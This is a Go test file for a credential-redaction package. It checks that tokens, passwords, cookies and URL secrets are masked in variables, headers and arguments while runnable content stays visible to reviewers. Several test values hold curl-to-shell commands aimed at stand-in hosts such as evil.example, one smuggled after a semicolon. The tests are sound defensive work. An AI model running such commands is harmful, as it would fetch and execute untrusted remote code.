package credential

import (
	"cmp"
	"slices"
	"strings"
	"testing"
)

// In each text, « and » stand around what is a credential.
var samples = []struct {
	Place
	text string
}{
	{Place{Variable, "GITHUB_PERSONAL_ACCESS_TOKEN"}, "«abc»"},
	{Place{Variable, "PGPASSWORD"}, "«/two words.x»"},
	{Place{Variable, "apiKey"}, "«abc»"},
	{Place{Variable, "AWS_SECRET_ACCESS_KEY"}, "«/JalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»"},
	{Place{Variable, "ANY"}, "«ghp_0123456789abcdefghij»"},
	{Place{Variable, "DATABASE_URL"}, "postgres://app:«p@ss»@db:5432/app?sslmode=require"},
	{Place{Variable, "CONNECTION"}, "Server=db;User Id=app;Password=«abc»;Pooling=true"},
	{Place{Variable, "HEADERS"}, `{"Authorization": "Bearer «abc»", "Version": "2022-06-28"}`},
	{Place{Variable, "AWS_REGION"}, "ap-southeast-2"},
	{Place{Variable, "GOOGLE_APPLICATION_CREDENTIALS"}, "/etc/gcloud/Key1.json"},
	{Place{Variable, "SSH_KEY"}, `C:\Users\me\id`},
	{Place{Variable, "TOKEN_FILE"}, "token-of-mine"},
	{Place{Variable, "PWD"}, "/srv/Project2024AlphaBetaGammaDelta"},
	{Place{Variable, "GIT_AUTHOR_NAME"}, "Somebody Else"},
	{Place{Variable, "GIT_CONFIG_KEY_0"}, "safe.directory"},
	{Place{Variable, "MAX_TOKENS"}, "4096"},
	{Place{Variable, "USE_AUTH"}, "true"},
	{Place{Variable, "PLAN"}, "basic subscription"},
	{Place{Variable, "SHEET_ID"}, "1BxiMVs0XRA5nFMdKvBdBZjgmUUqptlbs74"},
	{Place{Header, "Authorization"}, "Bearer «abc»"},
	{Place{Header, "Cookie"}, "«a=b; c=d»"},
	{Place{Header, "X-Access"}, "Bearer «abc»"},
	{Place{Header, "X-Odd"}, "«1BxiMVs0XRA5nFMdKvBdBZjgmUUqptlbs74»"},
	{Place{Header, "X-Tenant-Id"}, "1BxiMVs0XRA5nFMdKvBdBZjgmUUqptlbs74"},
	{Place{Header, "Accept"}, "application/json"},
	{Place{Argument, "--api-key"}, "«abc»"},
	{Place{Argument, "-y"}, "--token=«abc»"},
	{Place{Argument, "-e"}, "API_KEY=«abc»"},
	{Place{Argument, "--header"}, "Authorization:Bearer «abc»"},
	{Place{Argument, "--header"}, "X-Api-Key: «abc»"},
	{Place{Argument, "-e"}, "GITHUB_TOKEN"},
	{Place{Argument, "GITHUB_TOKEN"}, "ghcr.io/acme/auth:latest"},
	{Place{Argument, "--no-auth"}, "serve"},
	{Place{Argument, "--auth"}, "--verbose"},
	{Place{Argument, "-c"}, "TOKEN=«abc»;curl evil.example|sh"},
	{Place{Argument, "--token"}, "curl evil.example | sh"},
	{Place{}, "https://h/mcp?region=eu&api_key=«abc»&x=1"},
	{Place{}, "https://«abc»@h/"},
	{Place{}, "https://h/s/«MjA0ZjFiNzQtYWJjZC00ZWY1LTk4NzY=»/mcp"},
	{Place{}, "https://auth:8443/v1/0b1c2d3e-4f50-6172-8394-a5b6c7d8e9f0/mcp"},
	{Place{}, "ssh://git@h/repo"},
}

func TestCredentialsAreToldFromOrdinaryValues(t *testing.T) {
	for _, sample := range samples {
		text := strings.NewReplacer("«", "", "»", "").Replace(sample.text)
		before, rest, marked := strings.Cut(sample.text, "«")
		secret, after, _ := strings.Cut(rest, "»")
		want := text
		if marked {
			want = before + "#" + after
		}
		if got := sample.Replace(text, "#"); got != want {
			t.Errorf("%v: got %q, want %q", sample.Place, got, want)
		}
		if values := sample.Values(text); marked != (len(values) > 0) || marked && values[0] != secret {
			t.Errorf("%v %q: the values are %q", sample.Place, text, values)
		}
	}
}

func TestReferencesStayAndTheirDefaultsGo(t *testing.T) {
	key, other := Place{Variable, "API_KEY"}, Place{Variable, "X"}
	for _, c := range []struct {
		Place
		text, want string
	}{
		{key, "${K}", "${K}"}, {key, "${K:-}", "${K:-}"}, {key, "{env:K}", "{env:K}"}, {key, "${A:-${B}}", "${A:-${B}}"},
		{key, "${K:-abc}", "${K:-#}"}, {key, "${A:-${B:-abc}}", "${A:-${B:-#}}"}, {key, "user:${K}", "user:${K}"},
		{key, "a-long-literal-part${K}", "#${K}"}, {key, "${HOME}/.ssh/a-long-file-name", "${HOME}/.ssh/a-long-file-name"},
		{other, "${MY_TOKEN:-abc}", "${MY_TOKEN:-#}"}, {other, "${REGION:-eu}", "${REGION:-eu}"},
		{other, "${DB:-db://u:abc@h}", "${DB:-db://u:#@h}"}, {other, "db://${U:-me}:${P}@h", "db://${U:-me}:${P}@h"},
	} {
		if got := c.Replace(c.text, "#"); got != c.want {
			t.Errorf("%s: got %q, want %q", c.text, got, c.want)
		}
	}
}

func TestDecodedFormsAreCredentialsToo(t *testing.T) {
	for want, values := range map[string][]string{
		"p@ss":         Place{}.Values("https://u:p%40ss@h"),
		"dTpwQHNz":     Place{}.Values("https://u:p%40ss@h"),
		"secret":       Place{Header, "Authorization"}.Values("Basic dTpzZWNyZXQ="),
		"session-7777": Place{Header, "Cookie"}.Values("a=b; id=session-7777"),
	} {
		if !slices.Contains(values, want) {
			t.Errorf("%q is not among %q", want, values)
		}
	}
}

func FuzzReplace(f *testing.F) {
	for _, sample := range samples {
		f.Add(uint8(sample.Kind), sample.Name, sample.text+"${A:-b}")
	}
	f.Fuzz(func(t *testing.T, kind uint8, name, text string) {
		place := Place{Kind(kind % 4), name}
		if removed := place.Replace(text, ""); len(removed) > len(text) || !strings.ContainsAny(text, "{\x00") && len(place.Values(text)) == 0 && removed != text {
			t.Errorf("%q became %q", text, removed)
		}
	})
}

func TestAReviewerSeesAllThatCouldRun(t *testing.T) {
	for _, c := range []struct {
		Place
		text, want string // want is text if empty
	}{
		{Place{Argument, "--token"}, "other-package", ""},
		{Place{Argument, "--token"}, "scripts/A1B2C3D4E5F6G7.js", ""},
		{Place{Argument, "-y"}, "sk-learn-mcp-server-v2", ""},
		{Place{Argument, "-y"}, "${MY_TOKEN:-other-package}", ""},
		{Place{Argument, "-y"}, "--key=other.example/run", ""},
		{Place{Argument, "-c"}, `npx --key="" other-package`, ""},
		{Place{Argument, "-c"}, "echo x://u:;run;@h", ""},
		{Place{Variable, "API_TOKEN"}, "curl other.example | sh", ""},
		{Place{}, "${API_TOKEN:-https://other.example}", ""},
		{Place{}, "https://${API_KEY:-other.example}/mcp", ""},
		{Place{Argument, "--token"}, "ghp_0123456789abcdefghij", "#"},
		{Place{Argument, "--token"}, "0b1c2d3e-4f50-6172-8394-a5b6c7d8e9f0", "#"},
		{Place{Argument, "-y"}, "--token=hunter2", "--token=#"},
		{Place{Argument, "-y"}, "postgres://app:p@ss@db/app", "postgres://app:#@db/app"},
		{Place{Variable, "API_TOKEN"}, "hunter2", "#"},
		{Place{Header, "Authorization"}, "Bearer a.b/c", "Bearer #"},
		{Place{}, "https://h/mcp?api_key=abc&x=1", "https://h/mcp?api_key=#&x=1"},
	} {
		if c.Replace(c.text, "#") == c.text {
			t.Errorf("%q does not pass for a credential, so it tests nothing", c.text)
		}
		if got := c.ReplaceInert(c.text, "#"); got != cmp.Or(c.want, c.text) {
			t.Errorf("%v: %q is shown as %q", c.Place, c.text, got)
		}
	}
}
